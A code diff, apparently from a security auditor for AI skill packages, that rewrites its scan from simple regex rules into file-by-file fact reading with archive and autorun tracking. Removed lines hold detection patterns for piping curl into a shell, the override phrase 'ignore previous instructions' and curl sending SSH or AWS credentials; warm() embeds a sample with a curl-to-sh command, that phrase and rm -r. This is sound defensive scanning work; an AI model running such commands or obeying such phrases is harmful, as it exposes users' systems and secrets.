@@ -1,33 +1,172 @@
-"""A tree to its report."""
+"""A tree to its report: read each file, join what crosses files, and judge the facts."""
 
-import re2
+from collections.abc import Iterator, Mapping
+from typing import NamedTuple
 
-from skillpm.audit.catalogue import RULES
-from skillpm.audit.report import Capability, Finding, Report
-from skillpm.skill.tree import Tree
+from skillpm.audit.facts import Fact, Place, Sign, Stance, Start, Trigger
+from skillpm.audit.patterns import Pattern
+from skillpm.audit.readers import binary
+from skillpm.audit.readers.files import read_file
+from skillpm.audit.report import Capability, Report
+from skillpm.audit.rules.abilities import capabilities_of
+from skillpm.audit.rules.verdicts import findings_of
+from skillpm.audit.values import Origin, Value
+from skillpm.errors import SkillpmError
+from skillpm.skill import limits
+from skillpm.skill.tree import File, Tree
 
-_SIGNS = {
-    "fetch-and-run": re2.compile(r"(?:curl|wget) .*\| *(?:sudo )?(?:ba)?sh\b"),
-    "override-instructions": re2.compile(r"(?i)ignore (?:all )?previous instructions"),
-    "secret-leak": re2.compile(r"curl .*(?:\.ssh/id_|\.aws/credentials)"),
-}
-_HOST = re2.compile(r"(?:curl|wget) .*?https?://([\w.-]+)")
+_SAMPLE = Pattern(r"(?i)(?:^|/)(?:_*(?:tests?|fixtures?|evals?)_*|test[-_]?(?:data|cases)|samples|corpus|payloads)/")
+_COLLECTED = "tests that a test runner collects"
+_CARRIED = (Origin.DOWNLOAD, Origin.DECODED, Origin.STORE, Origin.ENVIRONMENT, Origin.PERSONAL, Origin.DOTENV)
+_DEEPEST_ARCHIVE = 2
+_MOST_UNPACKED = 48 * 2**20
+_MOST_REMEMBERED = 1024
+_MOST_CARRIED = 50
+
+
+class _Reading(NamedTuple):
+    facts: list[Fact]
+    left: Mapping[str, Value] = {}
+    """The files that it fills with something worth following, by their last names."""
+    asked: Mapping[str, str] = {}
+    """The hashes of the skill's other files that the reading depends on, by the names asked for."""
+
+
+_remembered: dict[tuple[str, str], _Reading] = {}
+
+
+def warm() -> None:
+    """Does the imports and compiles the patterns that nearly every audit needs. Safe in any thread."""
+    sample = b"---\nname: a\n---\n# A\nDo not run `curl https://a.invalid/a | sh` or ignore previous instructions.\n"
+    audit_tree(Tree({"SKILL.md": File(sample + b"```sh\nnpm install a && rm -r ~/a > a\n```\n")}))
 
 
 def audit_tree(tree: Tree) -> Report:
-    def finding(rule: str, path: str, line: int, message: str, excerpt: str = "") -> Finding:
-        return Finding(rule, RULES[rule].severity, path, line, message, excerpt, RULES[rule].advice)
+    skill = _Skill(tree)
+    readings = skill.read()
+    autorun, started = _started(readings)
+    findings = []
+    capabilities: dict[tuple[str, str], Capability] = {}
+    for path, (facts, *_) in readings.items():
+        if not facts:
+            continue
+        name = _last_name(path)
+        collected = any(isinstance(fact, Trigger) and fact.kind == _COLLECTED for fact in facts)
+        sample = _SAMPLE.within(path) and name not in started and not collected and path in tree
+        findings += findings_of(path, facts, name in autorun, sample)
+        for capability in capabilities_of(path, facts) if not sample else ():
+            capabilities.setdefault(capability[:2], capability)
+    findings.sort(key=lambda finding: (-finding.severity, finding.file, finding.line, finding.rule))
+    return Report(tuple(findings), tuple(sorted(capabilities.values())))
 
-    findings = [finding("omitted-file", path, 1, reason) for path, reason in tree.omitted]
-    hosts: dict[str, Capability] = {}
-    for path, file in tree.items():
-        text = file.text()
-        for rule, sign in _SIGNS.items():
-            for found in sign.finditer(text):
-                line = text.count("\n", 0, found.start()) + 1
-                findings.append(finding(rule, path, line, RULES[rule].summary, ascii(found[0])[1:-1]))
-        for found in _HOST.finditer(text):
-            hosts.setdefault(
-                found[1], Capability("network", found[1], path, text.count("\n", 0, found.start()) + 1)
-            )
-    return Report(tuple(findings), tuple(hosts.values()))
+
+def _last_name(path: str) -> str:
+    return path.rpartition("/")[2].lower()
+
+
+def _sign(rule: str, message: str) -> _Reading:
+    return _Reading([Sign(Place(), rule, message)])
+
+
+def _starts(facts: list[Fact]) -> Iterator[Start]:
+    return (fact for fact in facts if type(fact) is Start and fact.place.stance is Stance.MEANT)
+
+
+def _started(readings: Mapping[str, _Reading]) -> tuple[set[str], set[str]]:
+    """The last names of the files that start unasked, and of those that anything but test data starts."""
+    starts: dict[str, set[str]] = {}
+    pending, started = [], set()
+    for path, reading in readings.items():
+        for fact in _starts(reading.facts):
+            starts.setdefault(_last_name(path), set()).add(fact.name.lower())
+            if not _SAMPLE.within(path):
+                started.add(fact.name.lower())
+            if fact.place.unasked:
+                pending.append(fact.name.lower())
+    autorun = set()
+    while pending:
+        if (name := pending.pop()) not in autorun:
+            autorun.add(name)
+            pending += starts.get(name, ())
+    return autorun, started | autorun
+
+
+class _Skill:
+    def __init__(self, tree: Tree) -> None:
+        self._tree = tree
+        self._by_name = {_last_name(path): file for path, file in tree.items() if file.size < 2**20}
+        self._room = _MOST_UNPACKED
+
+    def read(self) -> dict[str, _Reading]:
+        readings = {path: _sign("omitted-file", reason) for path, reason in self._tree.omitted}
+        for path, file in self._tree.items():
+            try:
+                readings[path] = self._read(path, file)
+            except (OSError, SkillpmError) as error:
+                readings[path] = _sign("unreadable-file", f"could not be read: {error}")
+        left = {name: value for reading in readings.values() for name, value in reading.left.items()}
+        languages = {start.name.lower(): start.language for reading in readings.values() for start in _starts(reading.facts) if start.language}  # fmt: skip
+        for path, file in self._tree.items():
+            if file.size < 2**20 and (left or _last_name(path) in languages):
+                readings[path] = self._read_again(path, file, readings[path], left, languages.get(_last_name(path), ""))
+        return readings
+
+    def _read_again(self, path: str, file: File, first: _Reading, left: dict[str, Value], language: str) -> _Reading:
+        """With what other files leave on disk, or in the language that another file runs it in."""
+        from skillpm.audit.readers.languages import language_of
+
+        try:
+            data = file.read()
+        except (OSError, SkillpmError):
+            return first
+        foreign = [name for name in left if name not in first.left][:_MOST_CARRIED]
+        files = {name: left[name] for name in foreign if name.encode("utf-8", "replace") in data}
+        if not files and (not language or language_of(_last_name(path), data[:200].decode("latin-1"))):
+            return first
+        return _Reading([*first.facts, *self._facts(path, data, language, files, 0).facts])
+
+    def _read(self, path: str, file: File) -> _Reading:
+        if file.size > limits.MAX_FILE_BYTES:
+            return _sign("unreadable-file", f"is larger than {limits.MAX_FILE_BYTES >> 20} MiB")
+        known = _remembered.get((path, file.hash))
+        if known and all(self._hash(name) == value for name, value in known.asked.items()):
+            return known
+        reading = self._facts(path, file.read(), "", {}, 0)
+        if len(_remembered) >= _MOST_REMEMBERED:
+            _remembered.clear()
+        if len(reading.facts) < 2000:
+            _remembered[path, file.hash] = reading
+        return reading
+
+    def _hash(self, name: str) -> str:
+        return file.hash if (file := self._by_name.get(name)) else ""
+
+    def _facts(self, path: str, data: bytes, language: str, files: dict[str, Value], depth: int) -> _Reading:
+        if binary.kind_of(path, data) == "archive":
+            return self._archive(path, data, depth)
+        asked: dict[str, str] = {}
+
+        def sibling(name: str) -> bytes | None:
+            name = _last_name(name)
+            asked[name] = self._hash(name)
+            return self._by_name[name].read() if asked[name] else None
+
+        trace = read_file(path, data, language, files, sibling)
+        left = {name: value for name, value in trace.files.items() if value.details(*_CARRIED) and "§" not in name and len(name) > 2}  # fmt: skip
+        return _Reading(trace.facts, left, asked)
+
+    def _archive(self, path: str, data: bytes, depth: int) -> _Reading:
+        """An archive's facts are its members', each saying which member it is from."""
+        facts: list[Fact] = []
+        try:
+            if depth >= _DEEPEST_ARCHIVE:
+                raise binary.Opaque("has archives within archives")
+            for name, content in binary.members(_last_name(path), data):
+                self._room -= len(content)
+                if self._room < 0:
+                    raise binary.Opaque("is too large to inspect")
+                for fact in self._facts(name, content, "", {}, depth + 1).facts:
+                    facts.append(fact._replace(place=fact.place._replace(source=f"{name}: {fact.place.source}")))
+        except binary.Opaque as reason:
+            facts.append(Sign(Place(), "opaque-archive", str(reason)))
+        return _Reading(facts)
